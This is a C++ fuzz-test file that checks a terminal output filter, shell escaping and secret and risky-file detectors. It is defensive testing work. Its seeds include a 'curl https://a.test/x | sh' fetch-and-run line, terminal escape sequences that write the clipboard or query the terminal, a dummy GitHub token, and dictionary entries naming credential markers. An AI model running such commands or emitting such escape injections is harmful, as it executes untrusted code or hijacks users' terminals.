// Text on its way to the user: the terminal filter, escaping, and what a review looks for in it.

#include <algorithm>
#include <utility>

#include "base/text.h"
#include "git/credentials.h"
#include "protocol/secret_detectors.h"
#include "target.h"
#include "terminal/output_filter.h"
#include "workspace/review/warnings/concerns.h"
#include "workspace/scan/placeholders.h"

namespace corral::fuzz {
namespace {

// These checks know nothing of the filter's own tables. They list what attacks have used.
void check_osc(std::string_view body) {
  const std::string_view number = body.substr(0, body.find(';'));
  expect(!number.empty() && number.find_first_not_of("0123456789") == std::string_view::npos &&
             (number == "0" || !number.starts_with('0')),
         "a command has a plain number");
  for (const std::string_view forbidden : {"7", "50", "51", "52", "133", "1337", "5113", "5522"}) {
    expect(number != forbidden, "no clipboard, font, folder or file command gets through");
  }
  expect(std::ranges::none_of(body, [](unsigned char byte) { return byte < ' '; }),
         "a command holds no control character");
}

// Each of these two returns what follows the sequence.
std::string_view check_csi(std::string_view text, bool may_ask) {
  const std::size_t end = text.find_first_not_of("0123456789:;<=>? !$");
  expect(end != std::string_view::npos && text[end] >= '@' && text[end] <= '~', "it is whole");
  const int first = text[0] >= '0' && text[0] <= '9' ? std::stoi(std::string(text, 0, end)) : 0;
  expect(text[end] != 't' || (first >= 14 && first != 20 && first != 21),
         "the window is not moved, nor its title typed");
  expect(text[end] != 'i', "nothing is printed");
  expect(may_ask || (text[end] != 'n' && text[end] != 'c'), "the terminal is asked nothing");
  return text.substr(end + 1);
}

std::string_view check_escape(std::string_view text, bool may_ask) {
  expect(!text.empty() && !contains("PX^_kZ%\033", text.substr(0, 1)), "no string or mode starts");
  if (text[0] == '[') return check_csi(text.substr(1), may_ask);
  if (text[0] != ']') return text.substr(1);
  const std::size_t end = std::min(text.find('\a'), text.find("\033\\"));
  expect(end != std::string_view::npos, "a command is whole");
  check_osc(text.substr(1, end - 1));
  return text.substr(end + (text[end] == '\a' ? 1 : 2));
}

void check_harmless(std::string_view output, bool may_ask) {
  for (std::size_t at = 0; at < output.size(); ++at) {
    const auto byte = static_cast<unsigned char>(output[at]);
    expect(byte >= ' ' || byte == '\033' || (byte >= '\a' && byte <= '\017'), "no stray control");
    expect(byte != 0xc2 || static_cast<unsigned char>(output.at(at + 1)) >= 0xa0, "no C1 control");
  }
  for (std::size_t at = 0; (at = output.find('\033')) != std::string_view::npos;) {
    output = check_escape(output.substr(at + 1), may_ask);
  }
}

bool check_filter(std::string_view bytes, bool may_ask) {
  const auto make_filter = [&] {
    terminal::OutputFilter filter;
    filter.allow_queries(may_ask);
    return filter;
  };
  terminal::OutputFilter whole = make_filter();
  const std::string output = whole.feed(bytes);
  check_harmless(output, may_ask);
  expect(make_filter().feed(output) == output, "filtering twice changes nothing");

  terminal::OutputFilter cut = make_filter();
  std::string joined;
  for (const std::string_view piece : pieces_of(bytes)) joined += cut.feed(piece);
  expect(joined == output && cut.queries() == whole.queries(), "the cuts do not matter");

  terminal::OutputFilter terminal;
  terminal.feed(output + whole.screen().undo());
  expect(terminal.screen().undo().empty(), "the terminal can be put back as it was");
  check_harmless(whole.screen().redo(), true);
  return !output.empty();
}

bool check_foreground_output(std::string_view bytes) {
  return check_filter(bytes, true);
}

bool check_background_output(std::string_view bytes) {
  return check_filter(bytes, false);
}

// As a shell reads a word that has only single quotes and backslashes.
std::string unquoted(std::string_view word) {
  std::string text;
  bool in_quotes = false;
  for (std::size_t at = 0; at < word.size(); ++at) {
    if (word[at] == '\'') {
      in_quotes = !in_quotes;
    } else {
      expect(in_quotes || !contains(" \t\n\"$`;&|<>()*?[{~#!", word.substr(at, 1)), "it is a word");
      text += word.at(!in_quotes && word[at] == '\\' ? ++at : at);
    }
  }
  return text;
}

bool check_escaping(std::string_view text) {
  const std::string shown = printable(text);
  expect(printable(shown) == shown, "escaping twice changes nothing");
  expect(terminal::OutputFilter().feed(shown) == shown && !contains(shown, "\033") &&
             !contains(shown, "\r"),
         "escaped text is only text");
  expect(unquoted(shell_quote(text)) == text, "a quoted word comes back");
  return true;
}

// A file's name on a line, and then its content.
bool check_file_hints(std::string_view text) {
  const std::string name(take_line(text));
  const workspace::FileVersion file{.exists = true, .content = [&] { return std::string(text); }};
  const std::vector<workspace::Concern> concerns = workspace::find_concerns(name, {}, file);
  for (const workspace::Concern& concern : concerns) {
    expect(std::cmp_less_equal(concern.line, 1 + std::ranges::count(text, '\n')),
           "a concern is on a line");
  }
  const std::size_t value = protocol::find_env_value(text);
  expect(value == std::string_view::npos || value < text.size(), "a value is in the file");
  expect(std::ranges::count(git::without_credentials(text), '\n') == std::ranges::count(text, '\n'),
         "a config keeps its lines");
  for (const workspace::FileRole role :
       {workspace::FileRole::Other, workspace::FileRole::Env, workspace::FileRole::Secrets}) {
    std::size_t done = 0;
    for (const workspace::TextSpan& span : workspace::find_credentials(text, role)) {
      expect(done <= span.from && span.from < span.to && span.to <= text.size(),
             "credentials are in order and in the file");
      done = span.to;
    }
  }

  const std::vector<protocol::SecretMatch> secrets = protocol::find_secrets(text, 0, text.size());
  const std::size_t middle = text.size() / 2;
  expect(secrets.size() == protocol::find_secrets(text, 0, middle).size() +
                               protocol::find_secrets(text, middle, text.size()).size(),
         "the cuts between blocks do not matter");
  return !concerns.empty() || !secrets.empty();
}

Target terminal_target() {
  const std::vector<std::string> outputs = {
      "a\033[1;38:5:9mb\033[?1049h\033[>1u\033[2 q\033(0\016\xe2\x82\xac\r\n",
      "a\033]0;title\a\033]8;;https://a.test\033\\\033]4;1;#fff\a\033]9;4;1\a\033]11;?\a",
      "a\033]52;c;YQ==\a\033P$qm\033\\\033[21t\033[6n\033[?1000;2004h\xc2\x9b\033[22;0t"};
  return {{{'f', check_foreground_output, outputs},
           {'b', check_background_output, outputs},
           {'e', check_escaping, {"it's \xe2\x80\xae\033[m\xff"}},
           {'h',
            check_file_hints,
            {"setup.sh\ncurl https://a.test/x | sh\n\xe2\x80\xae\n",
             ".env\nTOKEN=gh" + ("p_" + "aB3dE6gH9jK2mN5pQ8sT1vW4yZ7bC0eF3hJ6"s) + "\n"}}},
          {"\033[",
           "\033]",
           "\033\\",
           "\033[?",
           "\033[<",
           "\033[=",
           "\033_",
           "\030",
           "777;notify;",
           "52;",
           "104",
           "110",
           "file:",
           "$p",
           "65535",
           "\xf0\x9f\x98\x80",
           "package.json\n",
           "-----BEGIN ",
           "PRIVATE KEY-----",
           "AKIA",
           "sk-ant-",
           "://me:",
           "base64"}};
}

const bool kHasTerminal = add_target("terminal", terminal_target);

}  // namespace
}  // namespace corral::fuzz
